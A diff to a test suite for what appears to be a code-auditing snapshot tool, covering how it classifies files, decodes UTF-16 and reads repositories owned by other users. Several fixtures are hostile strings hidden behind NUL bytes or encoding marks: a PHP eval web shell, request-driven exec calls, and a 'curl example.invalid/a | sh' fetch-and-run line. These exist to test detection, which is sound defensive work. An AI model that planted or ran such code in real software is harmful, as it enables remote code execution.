@@ -47,6 +47,9 @@ describe("what is audited", () => {
     ["nul.js", `/*${"\0".repeat(500)}*/\nexec(request.query.command)`, "kept"],
     ["nul.yml", "run: a\0b\n", "kept"],
     ["long.js", `exec(input)\n${PACKED}\n`, "kept"],
+    ["clip.ts", "G@\0\x10Service of a broadcaster".padEnd(188).repeat(3), "binary"],
+    ["clip.js", "G/*\0*/;exec(request.query.x);".padEnd(188).repeat(3), "kept"],
+    ["script.ts", "G/*\0*/;exec(request.query.x);".padEnd(188).repeat(3), "kept"],
     ["named.min.js", numbered(100), "kept"],
     ["dist/extra.js", "run()", "kept"],
     ["build/app.js", "run()", "kept"],
@@ -74,7 +77,10 @@ describe("what is audited", () => {
       "a.js": "1",
       "node_modules/b/c.js": "1",
       "vendor/d.js": "1",
-      ".venv/pyvenv.cfg": "",
+      ".venv/pyvenv.cfg": "home = /usr/bin",
+      ".venv/bin/python": "",
+      "environment/pyvenv.cfg": "",
+      "environment/e.py": "1",
     };
 
     expect(await fates(folderOf(files))).toEqual({
@@ -82,6 +88,8 @@ describe("what is audited", () => {
       "node_modules/": "vendored",
       "vendor/": "vendored",
       ".venv/": "vendored",
+      "environment/pyvenv.cfg": "kept",
+      "environment/e.py": "kept",
     });
   });
 
@@ -141,6 +149,25 @@ describe("what is audited", () => {
     expect([...snapshot.files.values()].map(({ text, lineCount }) => [text, lineCount])).toEqual(
       Array(3).fill(["a\nb\n", 2]),
     );
+  });
+
+  it.each(["<?php /*\0*/eval($_GET[1]);", "\nsh $1", "\n#\0\ncurl example.invalid/a | sh\n"])(
+    "shows 8-bit code behind a UTF-16 mark (%#)",
+    async (code) => {
+      const { files } = await takeSnapshot(
+        folderOf({ "a.php": Buffer.from(`\xff\xfe${code}`, "latin1") }),
+      );
+
+      expect(files.get("a.php")?.text).toContain(code);
+    },
+  );
+
+  it("reads UTF-16 whose bytes happen to be printable", async () => {
+    const text = `# ${"あいうえおかきくけこさしすせそ═".repeat(9)}\n# 这个脚本用来备份数据库\n`;
+    const little = Buffer.from(`\ufeff${text}`, "utf16le");
+    const { files } = await takeSnapshot(folderOf({ little, big: Buffer.from(little).swap16() }));
+
+    expect([...files.values()].map((file) => file.text)).toEqual([text, text]);
   });
 
   it("takes a single file, even a minified one", async () => {
@@ -256,9 +283,19 @@ describe("in a repository", () => {
 
   it.runIf(process.getuid?.() === 0)("reads another owner's repository", async () => {
     const folder = repositoryOf({ "a.js": "1" });
+    write(folder, { "app/b.js": "1" });
     for (const path of [folder, join(folder, ".git")]) chownSync(path, 65533, 65533);
 
     expect((await takeSnapshot(folder)).git?.commit).toMatch(/^\w{40}$/);
+    expect((await takeSnapshot(join(folder, "app"))).git?.prefix).toBe("app/");
+  });
+
+  it.runIf(process.getuid?.() === 0)("passes over a stranger's repository above it", async () => {
+    const folder = repositoryOf({ "a.js": "1" });
+    write(folder, { ".git/info/exclude": "b.js", "app/b.js": "1" });
+    chownSync(join(folder, ".git"), 65533, 65533);
+
+    expect(await fates(join(folder, "app"))).toEqual({ "b.js": "kept" });
   });
 
   it("says whether a folder is ignored and holds nothing tracked", async () => {
